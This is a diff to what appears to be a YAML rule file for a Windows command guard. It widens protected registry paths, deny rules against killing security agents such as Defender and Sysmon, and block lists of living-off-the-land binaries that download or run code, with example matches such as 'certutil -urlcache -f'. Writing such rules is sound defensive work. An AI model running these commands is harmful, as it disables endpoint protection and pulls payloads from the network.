@@ -5,7 +5,10 @@ places:
             "hkcu:/Software/Microsoft/Office/**/Security/**", "hkcu:/Software/Microsoft/Windows Script/**",
             "hkcu:/Software/Microsoft/Windows/CurrentVersion/Internet Settings/**", "hkcu:/Software/Microsoft/PowerShell/**",
             "hkcu:/Software/Microsoft/Windows/CurrentVersion/AppHost/**", "hkcu:/Software/Microsoft/SystemCertificates/**",
-            "hkcu:/Software/Microsoft/Windows Defender*/**", "cert:/*/Root/**", "cert:/LocalMachine/**", hku:/**]
+            "hkcu:/Software/Microsoft/Windows Defender*/**", "cert:/*/Root/**", "cert:/LocalMachine/**", hku:/**,
+            "hkcu:/**/Explorer/Advanced/ShowSuperHidden", "hkcu:/**/CurrentVersion/Notifications/Settings/*.SecurityAndMaintenance/**",
+            "hkcu:/Software/Microsoft/Terminal Server Client/**", "hkcu:/Software/Microsoft/.NETFramework/**",
+            "hkcu:/Software/Microsoft/Internet Explorer/PhishingFilter/**", "hkcu:/Software/Sysinternals/PsExec/**"]
   # Any account may write here, and no program is installed here.
   - name: drop-folder
     outside_only: true
@@ -60,6 +63,7 @@ rules:
             |eventlog|*event*log|sysmon*|csfalcon*|csagent|sentinel*|sophos*|mcafee*|sepmaster*|cbdefense|carbonblack*\
             |splunkforwarder|winlogbeat|wazuh*|elastic*agent !auto|start=auto"
           - taskkill -im=msmpeng*|mssense*|nissrv*|securityhealth*|sysmon*|csfalcon*|sentinel*|sophos*|mcshield*|avp.exe|ekrn*
+          - wmic ... process ... *msmpeng*|*mssense*|*sysmon*|*csfalcon*|*sophos* ... delete|terminate
           - fltmc unload|detach
           - sysmon|sysmon64 -u
           - set-executionpolicy bypass|unrestricted !-scope=process !process
@@ -130,7 +134,8 @@ rules:
         language: powershell
         target: csharp
         content: VirtualAlloc|VirtualProtect|WriteProcessMemory|CreateRemoteThread|QueueUserAPC|AmsiScanBuffer|DuplicateToken|NtRaiseHardError
-      - call: runtime.interopservices.marshal.getdelegateforfunctionpointer
+      - call: runtime.interopservices.marshal.getdelegateforfunctionpointer|object.addfromstring
+      - {effect: read, command: expand|extrac32|replace|makecab|diantz, target: "/*.*/*.exe|/*.*/*.dll|/*.*/*.bat|/*.*/*.ps1"}
       - command:
           - mshta|cmstp|mavinject|msxsl|ieexec|infdefaultinstall|syncappvpublishingserver|syncappvpublishingserver.vbs *
           - "rundll32 javascript:*|vbscript:*|*,shellexec_rundll*|*,launchinfsection*|*,registerocx*|*,routethecall*\
@@ -145,10 +150,21 @@ rules:
           - wmic ... process call create
           - invoke-wmimethod *win32_process -name|-methodname=create
           - mpcmdrun -downloadfile
-          - desktopimgdownldr|certreq ... /lockscreenurl*|http*://*
+          - "desktopimgdownldr|certreq|configsecuritypolicy|datasvcutil|imewdbld|cmdl32|certoc|mspub|protocolhandler\
+            |msohtmed|winproj|presentationhost|installutil|xwizard|ngen ... /lockscreenurl*|/uri:*|/z*|*http*://*"
+          - wuauclt -updatedeploymentprovider
+          - verclsid -c
+          - scriptrunner -appvscript
+          - control ... *:*.cpl|*.dll !*system32*
+          - rundll32 *,control_rundll* *.dll|*:*.cpl !*system32*
+          # Their only use from a command line is to run what they are given.
+          - "microsoft.workflow.compiler|appvlp|runscripthelper|register-cimprovider|rasautou|extexport|ttdinject|stordiag\
+            |customshellhost|addinutil|provlaunch|runexehelper|wlrmdr|pubprn.vbs|atbroker|ie4uinit|gpscript *"
     examples:
-      hit: [cmd: certutil -urlcache -f https://example.com/a a, cmd: 'rundll32 C:\Users\Public\a.dll,Start', cmd: mshta a.hta]
-      pass: [cmd: certutil -hashfile a.iso MD5, cmd: 'regsvr32 /s bin\Release\addin.dll', cmd: "rundll32 user32.dll,LockWorkStation"]
+      hit: [cmd: certutil -urlcache -f https://example.com/a a, cmd: 'rundll32 C:\Users\Public\a.dll,Start', cmd: mshta a.hta,
+            cmd: 'replace \\files.example.com\a\a.exe bin /A', cmd: 'control c:\a\a.cpl', cmd: verclsid /s /c a,
+            cmd: ScriptRunner -appvscript a.bat, cmd: ConfigSecurityPolicy a.txt https://example.com]
+      pass: [cmd: control appwiz.cpl, cmd: certutil -hashfile a.iso MD5, cmd: 'regsvr32 /s bin\Release\addin.dll', cmd: "rundll32 user32.dll,LockWorkStation"]
 
   - id: windows-concealment
     severity: warn
